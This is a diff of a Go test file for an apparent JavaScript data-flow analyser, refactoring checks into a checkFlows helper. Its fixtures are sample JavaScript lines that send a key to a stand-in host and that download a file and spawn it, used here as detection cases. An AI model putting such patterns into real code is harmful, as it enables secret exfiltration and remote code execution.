@@ -5,7 +5,6 @@ import (
 	"testing"
 
 	"github.com/google/go-cmp/cmp"
-	"github.com/google/go-cmp/cmp/cmpopts"
 
 	"github.com/waybill-dev/waybill/evidence"
 )
@@ -24,9 +23,7 @@ func TestOneCallersDataIsNotAnothers(t *testing.T) {
 		{"const late = {}; fetch('https://a.test', {body: parse(late).text}); setTimeout(() => late.body = key)", leaves + "a.test"},
 		{"const late = {}; send(late); setTimeout(() => late.body = key)", leaves + "b.test"},
 	} {
-		if diff := cmp.Diff(tc[1:], flowsOf(t, inNode(start+tc[0])), cmpopts.EquateEmpty()); diff != "" {
-			t.Errorf("%s\n%s", tc[0], diff)
-		}
+		checkFlows(t, tc[0], inNode(start+tc[0]), tc[1:]...)
 	}
 }
 
@@ -36,9 +33,7 @@ func TestUnknownPathsOfATooLargeProgramAreNotOneFile(t *testing.T) {
 		{"async function save(f) { fs.writeFileSync('./' + f, await fetch('https://a.test')) }\nfunction run(p) { cp.spawn('./' + p) }"},
 		{"async function save() { fs.writeFileSync('./tool', await fetch('https://a.test')) }\nfunction run() { cp.spawn('./tool') }", "download a.test → exec tool"},
 	} {
-		if diff := cmp.Diff(tc[1:], flowsOf(t, inNode(start+tc[0])), cmpopts.EquateEmpty()); diff != "" {
-			t.Errorf("%s\n%s", tc[0], diff)
-		}
+		checkFlows(t, tc[0], inNode(start+tc[0]), tc[1:]...)
 	}
 }
 
